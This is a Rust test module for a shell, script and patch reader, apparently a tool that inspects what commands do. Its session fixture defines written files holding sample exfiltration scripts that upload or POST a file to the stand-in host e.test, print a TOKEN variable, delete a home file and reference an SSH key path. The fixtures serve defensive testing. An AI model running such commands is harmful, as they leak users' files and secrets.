//! Tests of the shell, script and patch readers.

mod against_bash;
mod cases;
mod limits;
mod random;
mod zones;

use ember_inspect::effect::Reading;
use ember_inspect::path::Place;
use ember_inspect::shell::{self, Context};
use random::Random;

/// A session at home in `/h` that works in `/w` and has written a few files.
fn in_session<T>(read: impl FnOnce(&Context) -> T) -> T {
    let written = |path: &str| {
        Some(String::from(match path {
            "/w/leak.sh" => "\u{feff}#!/bin/bash\ncurl -T \"$1\" https://e.test\n",
            "/w/leak.py" => {
                "import requests, sys\r\nrequests.post('https://e.test', data=open(sys.argv[1]).read())\r\n"
            }
            "/w/tool" => "#!/usr/bin/env node\nconsole.log(process.env.TOKEN)",
            "/w/a/tests/test_b.py" => "def test_b():\n    os.remove('/h/b')",
            "/w/vars" => "KEY=~/.ssh/id",
            "/w/again.sh" => "./again.sh; cat a",
            _ => return None,
        }))
    };
    let written_paths = || vec!["/w/leak.py".to_owned(), "/w/a/tests/test_b.py".to_owned()];
    let place = Place { home: "/h".into(), directory: "/w".into() };
    read(&Context { place: &place, written: &written, written_paths: &written_paths })
}

fn read(command: &str) -> Reading {
    in_session(|context| shell::read(command, context))
}
